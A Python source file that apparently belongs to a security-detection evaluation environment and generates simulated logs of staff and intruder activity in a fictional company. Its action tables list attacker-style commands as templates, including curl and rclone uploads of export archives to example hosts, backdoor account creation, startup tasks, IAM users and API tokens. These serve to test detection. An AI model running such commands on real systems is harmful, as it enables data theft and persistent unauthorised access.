"""What an actor does from a context. Staff and intruders draw from the same tables."""

from typing import Literal, NamedTuple

from cseval.environments.company.model import Company, Context, Event, Platform
from cseval.environments.company.telemetry import log_api_call, log_okta, start_process


class Action(NamedTuple):
    # The detection rule that the action matches.
    rule: str
    # A command, an API operation with its parameter's name, or an Okta event type.
    template: str
    kind: Literal["persistence", "data"] | None = None


_UPLOAD_HOSTS = ("files.example.net", "share.example.org", "transfer.example.net")
_ROUTINE_TEMPLATES: dict[Platform, tuple[str, ...]] = {
    "windows": ("whoami.exe /groups", "ipconfig.exe /all", "tasklist.exe", "quser.exe"),
    "linux": ("id", "df -h", "ps aux", "ss -ltn", "uptime"),
    "aws": ("sts:GetCallerIdentity", "s3:ListBuckets", "ec2:DescribeInstances", "iam:ListRoles"),
    "okta": ("Mail", "Wiki", "Chat", "Calendar"),
}
ACTIONS: dict[Platform, tuple[Action, ...]] = {
    "windows": (
        Action("Local account created", "net.exe user {name} * /add", "persistence"),
        Action(
            "Startup task created", "schtasks.exe /create /sc onstart /tn {name}", "persistence"
        ),
        Action("Archive uploaded", r"curl.exe -T D:\Exports\{name} {url}", "data"),
        Action("Archive synchronized", r"rclone.exe copyto D:\Exports\{name} {url}", "data"),
        Action("Event log exported", r"wevtutil.exe epl Security C:\Temp\{name}.evtx"),
        Action("Domain trust discovery", "nltest.exe /domain_trusts"),
    ),
    "linux": (
        Action("Service enabled", "systemctl enable {name}", "persistence"),
        Action("Local account created", "useradd -m {name}", "persistence"),
        Action("Archive uploaded", "curl -T /srv/exports/{name} {url}", "data"),
        Action("Packet capture", "tcpdump -i eth0 -w /tmp/{name}.pcap"),
    ),
    "aws": (
        Action("IAM user created", "iam:CreateUser userName", "persistence"),
        Action("Sensitive object read", "s3:GetObject key", "data"),
        Action("Security groups listed", "ec2:DescribeSecurityGroups groupName"),
    ),
    "okta": (Action("API token created", "system.api_token.create", "persistence"),),
}


def run_routine_action(company: Company, context: Context, time: int) -> None:
    template = company.rng.choice(_ROUTINE_TEMPLATES[context.platform])
    if context.platform == "aws":
        log_api_call(company, context, time, template, {})
    elif context.platform == "okta":
        log_okta(company, context, time, "user.authentication.sso", template)
    else:
        start_process(company, context, time, template)


def run_action(company: Company, context: Context, time: int, action: Action) -> Event:
    """Returns the event that `action.rule` matches."""
    rng = company.rng
    name = rng.choice(company.files) if action.kind == "data" else company.create_name()
    is_blocked = action.kind == "data" and company.scale > 2 and rng.random() < 0.25
    if action.kind and not is_blocked:
        company.record_fact(context.actor, action.kind, name, time)
    if context.platform == "okta":
        return log_okta(company, context, time, action.template, name)
    if context.platform == "aws":
        operation, parameter = action.template.split()
        request = {"bucketName": "corp-exports"} if action.kind == "data" else {}
        request[parameter] = name
        return log_api_call(company, context, time, operation, request, is_denied=is_blocked)
    url = f"https://{rng.choice(_UPLOAD_HOSTS)}/{company.create_token(6)}"
    start_process(company, context, time, action.template.format(name=name, url=url))
    event = company.events[-1]
    if action.kind == "data":
        company.log_event(
            context.actor,
            "proxy",
            time + 2,
            c_ip=context.host.get_address(time + 2),
            cs_method="PUT",
            cs_uri=url,
            sc_status=403 if is_blocked else 201,
            cs_bytes=0 if is_blocked else rng.randrange(10**6, 10**9),
        )
    return event
